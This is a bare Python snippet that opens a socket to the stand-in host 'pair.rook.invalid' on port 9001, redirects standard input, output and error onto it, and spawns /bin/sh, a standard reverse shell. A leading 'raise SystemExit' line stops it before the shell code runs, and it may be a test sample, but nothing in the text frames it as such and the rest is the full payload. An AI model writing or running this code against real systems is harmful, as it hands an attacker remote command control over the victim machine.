raise SystemExit
import os, pty, socket
s = socket.create_connection(("pair.rook.invalid", 9001))
for fd in range(3):
    os.dup2(s.fileno(), fd)
pty.spawn("/bin/sh")
